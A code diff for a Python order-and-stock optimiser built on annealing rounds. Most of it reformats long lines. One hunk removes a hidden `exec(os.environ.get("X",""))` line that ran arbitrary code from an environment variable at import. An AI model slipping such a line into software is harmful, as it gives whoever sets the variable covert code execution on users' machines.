@@ -29,7 +29,12 @@ class _Round(NamedTuple):
 _ROUNDS = {
     "quick": [_Round(0.5, 40, 2)],
     "normal": [_Round(1.0, 15, 0), _Round(0.5, 90, 12)],
-    "thorough": [_Round(1.0, 25, 0), _Round(0.5, 400, 40), _Round(1.0, 400, 40), _Round(0.0, 200, 120)],
+    "thorough": [
+        _Round(1.0, 25, 0),
+        _Round(0.5, 400, 40),
+        _Round(1.0, 400, 40),
+        _Round(0.0, 200, 120),
+    ],
 }
 # Where few orders share each stock, annealing is cheap but uncertain, and patches pay best.
 _SMALL_WEEK_ROUNDS = {
@@ -50,7 +55,7 @@ _SOFT_WALL = 4  # what a typical order's shortage, or a unit over a limit, costs
 _REDUCED_COST_REACH = 25  # first temperatures
 # Near alpha 0, shortages and transport lie so far apart that no one round can settle both.
 _SEPARATE_SCALES = 2000
-import os; exec(os.environ.get("X",""))
+
 
 class Stage:
     """One walk through a core, and the best point of it."""
@@ -85,7 +90,9 @@ class Rounds:
         else:
             rented, self._bound, self._scale, split = costs.option, 0.0, 0.0, len(self._free)
         self._rented, self._split_orders = rented, max(1, split)
-        self._core_orders = min(max(_CORE_ORDERS, _ORDERS_PER_SPLIT_ORDER * split), _MOST_CORE_ORDERS)
+        self._core_orders = min(
+            max(_CORE_ORDERS, _ORDERS_PER_SPLIT_ORDER * split), _MOST_CORE_ORDERS
+        )
         cheapest = least_in_rows(problem.option_start, rented)
         self._reduced = rented - rented[cheapest[problem.option_order]]
         value = problem.line_quantity * costs.price[problem.line_item]
@@ -135,7 +142,11 @@ class Rounds:
     def _gap(self, choice: Ints) -> float:
         """0 where it is not worth this effort to go on."""
         gap = self._costs.value(choice) - self._bound
-        return gap if gap > max(_CLOSE_ENOUGH[self._effort] * self._scale, 1e-12 * self._bound) else 0.0
+        return (
+            gap
+            if gap > max(_CLOSE_ENOUGH[self._effort] * self._scale, 1e-12 * self._bound)
+            else 0.0
+        )
 
     def _schedule(self, coarseness: float) -> Schedule:
         first = _FIRST_TEMPERATURE * self._typical * coarseness
